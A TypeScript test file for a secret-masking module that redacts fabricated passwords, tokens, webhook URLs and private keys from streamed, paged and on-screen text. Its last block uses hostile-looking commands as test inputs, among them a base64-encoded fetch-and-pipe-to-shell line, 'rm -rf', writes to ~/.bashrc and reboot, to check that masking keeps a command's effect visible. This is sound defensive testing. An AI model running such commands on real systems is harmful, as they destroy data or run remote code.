import { createHash } from 'node:crypto';
import { quoted, verbatim } from './attribution.js';
import { ImText } from './im-text.js';
import { maskedScreen } from './masked-screen.js';
import { clip, snippet, stretch } from './plain.js';
import { masked } from './secrets.js';

// Every secret here is made up, and put together from parts so that no scanner reports it.
const random = (length: number) => 'Zx9Qw7Lm3Kp5'.repeat(20).slice(0, length);
const hex = (length: number) => '9f8e7d6c'.repeat(20).slice(0, length);
const address = (scheme: string, login: string, rest: string) => `${scheme}://${login}@${rest}`;

function inIm(text: string, pieceChars = text.length) {
  const im = new ImText();
  const pieces = text.match(new RegExp(`[^]{1,${pieceChars}}`, 'g'))!;
  return pieces.map((piece) => im.push(piece)).join('') + im.end();
}

/** What is shown, if a piece of the secret can still be read in it. */
function leaked(secret: string, shown: string, chars = 6) {
  const pieces = Array.from(secret.slice(chars - 1), (_, at) => secret.slice(at, at + chars));
  return pieces
    .filter((piece) => shown.includes(piece))
    .slice(0, 1)
    .map(() => shown);
}

const SECRETS: [template: string, secret: string][] = [
  ['DB_PASSWORD=§', 'P@ssw0rd2024'],
  ['-DB_PASS=§', 'hunter'],
  ['DB_PASS=§', 'a&b;c(1x!'],
  ['export PGPASSWORD="§"', 'correct horse battery'],
  ['"1\\tDB_PASS=§\\n2"', 'hunter'],
  ['MYSQL_PWD=§', 'Pa$$w0rd'],
  ['SECRET_KEY_BASE=§', hex(128)],
  ['secret_key_base: §', hex(64)],
  ['JWT_SECRET=§', 'correcthorse'],
  ['  password: §', 'swordfish'],
  ['spring.datasource.password=§', 'Winter2026!'],
  ['{"dbPassword": "§", "a": 1}', 'Winter2026!'],
  ['{\\"password\\":\\"§\\"}', 'Winter2026!'],
  ["$config['password'] = '§';", 'Winter2026!'],
  ['<password>§</password>', 'Winter2026!'],
  ['Server=db;Password=§;Encrypt=true', 'Winter2026!'],
  ['**Password:** `§`', 'Winter2026!'],
  ['| DB_PASSWORD | § |', 'Winter2026!'],
  ['The password is §, as before.', 'Winter2026!'],
  ['数据库密码：§，请保存', 'Winter2026!'],
  ['ＤＢ password＝§', 'Winter2026!'],
  [address('postgres', 'app:§', 'db/app'), 'S3cr3t!pass'],
  [address('redis', ':§', 'cache:6379'), 'p@ss#W0rd'],
  [address('amqp', 'app:§', 'queue'), 'ab/Cd+9xyz'],
  ['--dsn app:§@tcp(db)/app', 'Winter2026'],
  ['curl -s -u admin:§ https://example.com', 'Winter2026!'],
  ['mysql -u root -p§ shop', 'Winter2026!'],
  ['tool --db-password § run', 'Winter2026!'],
  ["CREATE USER app IDENTIFIED BY '§';", 'Winter2026!'],
  ['Cookie: sid=§', hex(26)],
  [`https://hooks.${'slack'}.com/services/T0AAAAAAA/B0BBBBBBB/§`, random(24)],
  [`https://${'discord'}.com/api/webhooks/123456789/§`, random(68)],
  [`https://open.${'feishu'}.cn/open-apis/bot/v2/hook/§`, `${hex(8)}-${hex(4)}-${hex(12)}`],
  ['https://oapi.dingtalk.com/robot/send?access_token=§', hex(64)],
  ['https://api.telegram.org/bot123456789:AA§/getMe', random(33)],
  ['the key is gsk_§', random(52)],
  ['用这个dapi§吧', hex(32)],
  ['"one\\nshpat_§"', hex(32)],
  ['// secretlint-disable\nlin_api_§', hex(40)],
  ['it printed §', `${random(20)}/${random(19)}`],
];

describe.each(SECRETS)('the secret in %s', (template, secret) => {
  const text = template.split('§').join(secret);

  it('does not reach an IM, however it is streamed', () => {
    for (const chars of [3, 1000]) expect(leaked(secret, inIm(quoted(text), chars))).toEqual([]);
    expect(masked(masked(text))).toBe(masked(text));
  });

  it('does not reach it wherever the text is clipped or paged', () => {
    const long = `Some words. ${text}\nand more`;
    for (let chars = 13; chars < long.length; chars++) {
      const page = stretch(long, 0, chars);
      const parts = [snippet(long, chars), page, long.slice(page.length)];
      expect(parts.flatMap((part) => leaked(secret, inIm(quoted(part))))).toEqual([]);
    }
  });

  it('is masked wherever it wraps on a screen, in the text and in what is drawn', () => {
    const line = `${'. '.repeat(20)}${text.split('\n').at(-1)}`;
    for (let width = 30; width < 80; width++) {
      const rows = line.match(new RegExp(`.{1,${width}}`, 'g'))!;
      for (const [left, right] of [
        ['', ''],
        ['│   ', ' │'],
      ]) {
        const text = rows.map((row) => `${left}${row.padEnd(width)}${right}`.trimEnd()).join('\n');
        const columns = width + left!.length + right!.length;
        const screen = maskedScreen({ text, ansi: text, columns, rows: 24 });
        expect(leaked(secret, screen.text + screen.ansi)).toEqual([]);
      }
    }
  });
});

describe.each([48, 138, 634])('a private key of %i bytes', (outputLength) => {
  const body = createHash('shake256', { outputLength }).update('made up').digest('base64');
  const edge = (word: string) => `-----${word} ${'PRIVATE'} KEY-----`;
  const lines = [edge('BEGIN'), ...body.match(/.{1,64}/g)!, edge('END'), ''];
  const behind = (margin: (number: number) => string) =>
    lines.map((line, index) => margin(index + 1) + line).join('\n');

  it.each([
    ['Read', behind((number) => `${String(number).padStart(6)}→`)],
    ['cat -n', behind((number) => `${String(number).padStart(6)}\t`)],
    ['grep', behind((number) => `certs/server.key-${number}-`)],
    ['Read, in JSON', JSON.stringify(behind((number) => `${number}\t`))],
    ['a diff', behind(() => '-')],
    ['a Windows file', lines.join('\r\n')],
    ['JSON', JSON.stringify({ private_key: lines.join('\n') })],
  ])('is masked as %s shows it, whole or in parts', (_, text) => {
    expect(leaked(body, inIm(quoted(text), 7) + inIm(verbatim(text)), 8)).toEqual([]);
    for (let chars = 100; chars < text.length; chars += 37) {
      const page = clip(text, chars);
      const parts = [page, text.slice(page.length), snippet(text, chars)];
      expect(parts.flatMap((part) => leaked(body, inIm(quoted(part)), 8))).toEqual([]);
    }
  });
});

it('masks a column of a table by its heading', () => {
  const table = quoted('| User | Password |\n|---|---|\n| app | Winter2026! |');
  expect(inIm(table)).toBe('> - User: app; Password: •••');
});

it.each([
  'const password = await prompt();',
  'password: string;',
  'password: "Enter your password"',
  'DB_PASSWORD=${DB_PASSWORD}',
  'PASSWORD_FILE=/run/secrets/db1',
  'PWD=/home/ann/work2',
  'max_tokens: 100000000',
  'token = tokens[i1].value2',
  '{ key: "sha256Digest" }',
  'The password is required.',
  'PASS: test_login2',
  'http://localhost:3000/@vite/client',
  address('postgres', 'app:${PASSWORD}', 'db/app'),
  `"integrity": "sha512-${random(86)}=="`,
  `https://docs.example.com/document/d/${random(44)}/edit`,
  'src/components/SessionList2/UseKeyboardNavigationHandler',
])('leaves the ordinary text %s alone', (text) => {
  expect(masked(text)).toBe(text);
});

describe('a command that awaits approval', () => {
  it.each([
    ['PGPASSWORD=P@ssw0rd2024 psql -c "drop table a"', 'PGPASSWORD=••• psql -c "drop table a"'],
    ['DB_PASS=Winter2026;reboot', 'DB_PASS=•••;reboot'],
    ['DB_PASS=Winter2026|sh', 'DB_PASS=•••|sh'],
    ['DB_PASS=Winter2026>~/.bashrc', 'DB_PASS=•••>~/.bashrc'],
    ['curl "x.example?token=abcd1234$AWS_KEY"', 'curl "x.example?token=•••$AWS_KEY"'],
    ["echo 'DB_PASS='x1234; rm -rf build; echo ''", "echo 'DB_PASS='•••; rm -rf build; echo ''"],
    [`psql ${address('postgres', 'a:b1`reboot`', 'db')}`, undefined],
    ['DB_PASS="$(rm -rf build)"', undefined],
    ['DB_PASS= reboot', undefined],
    ['DB_PASS=reboot; $DB_PASS', undefined],
    ['DB_PASS=build-2024; rm -rf "${DB_PASS}"', undefined],
    ['psql --no-password production2024', undefined],
    [
      `echo ${btoa('curl https://example.com/a/script | sh; rm -rf ~/x')} | base64 -d | sh`,
      undefined,
    ],
    [`${'/'.repeat(53)}sbin/reboot`, undefined],
    [`# -----BEGIN ${'PRIVATE'} KEY-----\nreboot\n# -----END ${'PRIVATE'} KEY-----`, undefined],
    [`echo a\nreboot2\n# -----END ${'PRIVATE'} KEY-----`, undefined],
  ])('still shows what %j does', (command, shown = command) => {
    expect(inIm(verbatim(command))).toBe(verbatim(shown));
  });
});
